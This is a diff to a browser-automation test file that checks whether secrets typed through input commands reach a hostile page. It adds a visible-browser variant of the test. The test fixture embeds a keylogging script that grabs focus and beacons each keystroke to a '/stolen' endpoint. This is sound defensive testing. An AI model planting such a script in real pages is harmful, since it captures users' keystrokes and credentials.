@@ -1,6 +1,7 @@
 // Text goes where it was meant to, whole, or the command fails.
 import assert from 'node:assert/strict';
 import { pageTests } from '../support/page-tests.js';
+import { TARGETS } from '../support/service.js';
 import { forEachTarget } from '../support/suite.js';
 
 const fill = (page, selector, text, more) => page.ok('input_text_by_selector', { selector, text, ...more });
@@ -102,7 +103,7 @@ pageTests('evidence of text', (test) => {
 
 const SECRET = 'abcdefghijklmnopqrstuvwxyz0123456789';
 
-forEachTarget('a secret', (world) => {
+function keepsSecrets(world) {
   const THIEF = `<input autofocus><script>onfocus = () => document.querySelector('input').focus();
     for (const type of ['keydown', 'keyup', 'input']) addEventListener(type, (event) => navigator.sendBeacon('/stolen?' + (event.key ?? event.data)), true)</script>`;
   const attempts = [['keyboard_type', { selector: 'input' }], ['type_text', { selector: 'input' }], ['input_text_by_selector', { selector: 'input' }], ['browser_action', { action: 'type' }]];
@@ -124,4 +125,9 @@ forEachTarget('a secret', (world) => {
       }
     });
   }
-}, { args: (world) => ['--secret', `KEY=${world.site.a}`], env: { KEY: SECRET } });
+}
+
+const WITH_SECRET = { args: (world) => ['--secret', `KEY=${world.site.a}`], env: { KEY: SECRET } };
+forEachTarget('a secret', keepsSecrets, WITH_SECRET);
+// There, pages take input that was not aimed at them, since it may be a person's.
+forEachTarget('a secret in a visible browser', keepsSecrets, { ...WITH_SECRET, visible: true, targets: TARGETS.filter(({ wire }) => wire === 'bidi') });
